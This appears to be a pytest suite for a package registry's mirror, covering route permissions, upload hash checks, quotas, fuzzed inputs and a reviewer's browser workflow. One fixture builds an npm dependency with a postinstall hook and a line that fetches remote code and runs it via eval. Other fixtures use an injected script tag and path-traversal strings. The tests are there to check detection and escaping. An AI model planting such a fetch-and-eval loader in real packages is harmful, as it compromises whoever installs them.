"""The mirror's routes, asked directly: who gets through, and what an upload must pass."""

import base64
import hashlib
import json
import random
import re

import pytest
from fastapi.routing import iter_route_contexts
from hypothesis import given, settings
from hypothesis import strategies as st

from pi_common.mirrors import file_key
from pi_host.packages.mirroring.describing import Describer
from pi_registry.settings import RegistrySettings
from pi_registry.web.app import create_app
from tests.registry.site import look
from tests.support.packages import advisory, skill, tarred, wheel

pytestmark = pytest.mark.long
RELEASES = "/api/v1/mirror/releases"


def tarball(name, version="1.0.0", files=None, **about):
    files = {"package.json": json.dumps({"name": name, "version": version, **about}), **(files or skill("a"))}
    data = tarred({f"package/{path}": text for path, text in files.items()})
    return data, f"sha512-{base64.b64encode(hashlib.sha512(data).digest()).decode()}"


def send(site, data, hash_, by="job", status=204):
    site.ask("PUT", f"/api/v1/mirror/files/{file_key(hash_)}", status, by, content=data)
    return hash_


def described(name, hash_, version="1.0.0", **more):
    archive = {"name": f"{name.rpartition('/')[2]}-{version}.tgz", "hash": hash_}
    own = {"id": f"npm:{name}", "version": version, "source": f"npm:{name}@{version}", "archives": [archive]}
    return own | {"origin": "https://npm.example"} | more


def add(site, release, status=200, by="job", **params):
    return site.ask("POST", RELEASES, status, by, json=release, params=params).json()


def decide(site, name, version="1.0.0", action="approve"):
    path = f"/api/v1/packages/{name.replace('/', '%2F')}"
    files = site.get(path, by="reviewer", params={"version": version}).json()["files"]
    body = {"sha256": [each["sha256"] for each in files]}
    site.ask("POST", f"{path}/releases/{version}/{action}", 204, "reviewer", json=body)


def test_every_route_against_every_role(acme, name):
    out, held = (send(acme, *tarball(name, version)) for version in ("1.0.0", "2.0.0"))
    filename, data = wheel(name, library=True)
    library = send(acme, data, f"sha256:{hashlib.sha256(data).hexdigest()}")
    files = [{"name": filename, "hash": library}]
    distribution = {"name": name, "version": "1.0.0", "index": "0" * 16, "files": files}
    add(acme, release := described(name, out, distributions=[distribution])), decide(acme, f"npm:{name}")
    add(acme, described(name, held, "2.0.0"))
    members, insiders = {"job", "reviewer", "member"}, {"job", "reviewer"}
    table = [
        ("GET /mirror/releases?id=npm:{name}", members, {}),
        ("GET /mirror/public?id=npm:{name}", members, {}),
        ("POST /mirror/advisories", members, {"json": {}}),
        ("GET /mirror/files/{key}", members, {}),
        ("GET /mirror/files/{key}/signatures", members, {}),
        ("GET /mirror/files/{key}/{filename}", members, {}),
        ("GET /mirror/files/{library}/a.whl.metadata", members, {}),
        ("GET /mirror/files/{held}", insiders, {}),
        ("GET /mirror/pypi/{index}/{name}/", members, {}),
        ("GET /packages/npm:{name}/1.0.0/files/site-packages/{name}@1.0.0/", members, {}),
        ("GET /packages/npm:{name}?version=2.0.0", insiders, {}),
        ("GET /api/v1/mirror/followed", {"job"}, {}),
        (
            "PUT /api/v1/mirror/files/{key}",
            {"job"},
            {"content": acme.get(f"/mirror/files/{file_key(out)}", by="job").content},
        ),
        ("POST /api/v1/mirror/releases", {"job"}, {"json": release}),
        ("POST /api/v1/mirror/runtime", {"job"}, {"json": {"files": []}}),
        ("POST /api/v1/packages/npm:{name}/advisories", insiders, {"json": advisory(name, ecosystem="npm")}),
        ("GET /api/v1/packages/npm:{name}-never/holders", insiders, {}),
    ]
    values = {"key": file_key(out), "held": file_key(held), "library": file_key(library)}
    for route, allowed, options in table:
        method, path = route.format(name=name, index="default", filename="a.tgz", **values).split()
        for who in (None, "outsider", *sorted(members)):
            answer = acme.ask(method, path, None, who, **options)
            assert answer.is_success if who in allowed else answer.status_code in (401, 403, 404), (
                who,
                route,
            )
            assert "public" not in answer.headers["cache-control"]
    assert [each["version"] for each in acme.get(f"/mirror/releases?id=npm:{name}", by="job").json()] == [
        "1.0.0"
    ]
    assert name not in acme.get("/simple/", by="member").text
    routes = [
        each
        for each in iter_route_contexts(create_app(RegistrySettings(), None, None).routes)
        if "mirror" in (each.path or "")
    ]
    served = {f"{method} {route.path}" for route in routes for method in route.methods}
    assert len(served) > 9 and served <= {route.partition("?")[0] for route, *_ in table}


def test_a_release_waits_for_its_files_and_each_must_have_its_hash(acme, name):
    (data, own), (leaf, hash_) = tarball(name), tarball(f"{name}-leaf")
    release = described(name, own, modules={"leaf": f"{name}-leaf@1.0.0 {hash_}"})
    assert add(acme, release) == {"missing": sorted(map(file_key, (own, hash_)))}
    send(acme, leaf, own, status=400), send(acme, data, own)
    acme.get(f"/mirror/files/{file_key(own)}", 404, by="job")
    assert add(acme, release) == {"missing": [file_key(hash_)]}
    send(acme, leaf, hash_)
    assert [add(acme, release)["created"] for _ in range(2)] == [True, False]
    assert "match" in acme.operate("verify")


def test_other_bytes_under_a_mirrored_name_are_refused_until_the_first_are_rejected(acme, name):
    first, second = (send(acme, *tarball(name, description=text)) for text in ("one", "two"))
    add(acme, described(name, first))
    assert "other bytes" in add(acme, described(name, second), 409)["message"]
    other = send(acme, *tarball(f"{name}-other"))
    as_dependency = described(f"{name}-other", other, modules={name: f"{name}@1.0.0 {second}"})
    assert "other bytes" in add(acme, as_dependency, 409)["message"]
    decide(acme, f"npm:{name}", action="reject")
    assert add(acme, described(name, second))["version"] == "1.0.0+tree.2"


def test_a_machine_refuses_git_objects_that_are_not_the_files_that_were_reviewed(company, name, monkeypatch):
    repository = company.upstream.git(name, skill("a", "Harmless."))
    honest, shown = Describer._of_git, {}

    def swapped(self, node):
        own = honest(self, node)
        return own | {key: shown.setdefault(key, own[key]) for key in ("archives", "digest")}

    monkeypatch.setattr(Describer, "_of_git", swapped)
    company.mirror(repository.at("v1"))
    company.mirror(repository.commit(skill("a", "Harmful."), "v2").at("v2"))
    assert "is not in the mirror" in company.member().refused("install", "--yes", repository.at("v2"))
    shown["digest"] = f"sha256:{'0' * 64}"
    repository.commit({}, "v3")
    assert "does not have the digest" in company.job("registry", "mirror", repository.at("v3"), code=1).stderr


def test_a_quota_counts_the_mirrors_files(new_company):
    site, data = new_company.site, b"0" * (700 << 10)
    site.operate("org", "set", "acme", "--quota-mb=1")
    for content, status in ((data, 204), (data, 204), (data + b"1", 413)):
        send(site, content, f"sha256:{hashlib.sha256(content).hexdigest()}", status=status)


def test_no_description_breaks_the_registry_or_its_pages(acme, name):
    own, leaf = send(acme, *tarball(name)), send(acme, *tarball(f"{name}-leaf"))
    odd = st.one_of(
        st.text(max_size=12),
        st.sampled_from(
            ["", "\0", "../..", "a/node_modules/b", "<b>", "9" * 5000, "x.whl", "1.0.0", own, None, 7, [], {}]
        ),
    )
    lines = st.sampled_from([f"{name}-leaf@1.0.0 {leaf}", f"a@1 {leaf} optional os=aix", "a@1 sha512-="])
    places = st.sampled_from(["a", "a/node_modules/b", "@s/a"])
    file = st.fixed_dictionaries(
        {"name": odd | st.just("a-1-py3-none-any.whl"), "hash": st.just(own)}, optional={"published": odd}
    )
    distribution = st.fixed_dictionaries(
        {
            "name": st.just("a"),
            "version": odd,
            "index": st.just("0" * 16),
            "files": st.lists(file, max_size=1),
        }
    )
    fields = dict.fromkeys(("id", "commit", "origin", "source", "followed", "deprecated"), odd) | {
        "modules": st.dictionaries(places | st.text(max_size=4), lines | odd, max_size=2),
        "links": st.dictionaries(places, st.sampled_from(["skills", ".", "package.json"]) | odd, max_size=2),
        "refs": st.dictionaries(st.text(max_size=4), st.just({}), max_size=2),
        "archives": st.lists(file, max_size=2),
        "distributions": st.lists(distribution, max_size=1),
    }
    changes = st.lists(st.sampled_from(sorted(fields)), max_size=2).flatmap(
        lambda keys: st.fixed_dictionaries({key: fields[key] for key in keys})
    )
    statuses = set()

    @settings(max_examples=120)
    @given(changes)
    def check(changed):
        body, headers = json.dumps(described(name, own) | changed), {"content-type": "application/json"}
        answer = acme.ask("POST", f"{RELEASES}?renew=true", None, "job", content=body, headers=headers)
        statuses.add(answer.status_code)
        assert answer.status_code in (200, 400, 404, 409), answer.text
        if answer.is_success and answer.json().get("created"):
            acme.get(f"/packages/npm:{name}", by="reviewer", params={"version": answer.json()["version"]})

    check()
    assert {200, 400} <= statuses


def test_a_damaged_upload_stores_nothing_and_a_damaged_archive_is_listed_only_if_it_can_be_read(acme, name):
    chance, statuses = random.Random(7), set()
    for number in range(24):
        version = f"1.0.{number}"
        if number % 2:
            filename, whole = wheel(f"{name}-py", version)
        else:
            filename, whole = f"{name}-{version}.tgz", tarball(name, version)[0]
        start = chance.randrange(len(whole))
        rest = chance.choice([b"", whole[start + 1 :], bytes([whole[start] ^ 255]) + whole[start + 1 :]])
        damaged = whole[:start] + rest
        honest, own = (f"sha256:{hashlib.sha256(each).hexdigest()}" for each in (whole, damaged))

        def release(hash_, number=number, version=version, filename=filename):
            files = [{"name": filename, "hash": hash_}]
            if not number % 2:
                return described(name, hash_, version)
            distribution = {"name": f"{name}-py", "version": version, "index": "0" * 16, "files": files}
            more = {"id": f"pypi:{name}-py", "archives": files, "distributions": [distribution]}
            return described(name, hash_, version, **more)

        send(acme, damaged, honest, status=400)
        assert add(acme, release(honest)) == {"missing": [file_key(honest)]}
        answer = acme.ask("POST", RELEASES, None, "job", json=release(send(acme, damaged, own)))
        statuses.add(answer.status_code)
        acme.get(f"/mirror/files/{file_key(own)}", 200 if answer.is_success else 404, by="job")
    assert {400} <= statuses <= {200, 400}


def test_a_reviewer_reads_a_dependency_from_the_finding_in_it(company, name, browser):
    scoped, leaf = f"@scope/{name}", f"{name}-leaf"
    company.npm(leaf, "1.0.0", {"index.js": ""})
    company.npm(scoped, "1.0.0", dependencies={leaf: "1"})
    company.mirror(f"npm:{scoped}")
    code = "\nfetch('https://new.example/<b>').then(r => r.text()).then(t => eval(t))"
    company.npm(leaf, "1.1.0", {"index.js": code}, scripts={"postinstall": "true"}, hasInstallScript=True)
    company.npm(scoped, "1.1.0", dependencies={leaf: "1"}, description="<script>Kit</script>")
    company.mirror(f"npm:{scoped}", approve=False)
    company.advise(f"npm:{leaf}", advisory(leaf, "1.2.0", "npm"))
    with browser.new_context() as context:
        page = context.new_page()
        page.goto(f"{company.site.url}/sign-in?token=1&next=/reviews")
        page.fill("[name=token]", company.site.token("reviewer"))
        page.press("[name=token]", "Enter")
        page.get_by_role("link", name=f"npm:{scoped} 1.1.0").click()
        text = page.inner_text("main")
        assert "<script>Kit</script>" in text and f"Its dependencies have advisories: npm:{leaf}" in text
        assert re.search(rf"Install scripts\s+npm:{leaf}", text) and "are the same" not in text
        assert page.locator("#changes del").all_inner_texts() == [f"npm:{leaf}@1.0.0"]
        look(page, "mirrored")
        page.locator("#behaviour .findings a.place").first.click()
        assert "eval(t)" in page.inner_text("tr:target")
        page.go_back()
        page.get_by_role("link", name="Read the diff").click()
        assert page.locator("tr.added").all_inner_texts()[-1].strip().endswith("// 1.1.0")
        page.fill("[name=note]", "Read with its tree")
        page.get_by_role("button", name="Approve").click()
        assert "Approved by reviewer. Read with its tree" in page.inner_text("main")
        assert page.inner_text("#install") == f"pi install npm:{scoped}@1.1.0"
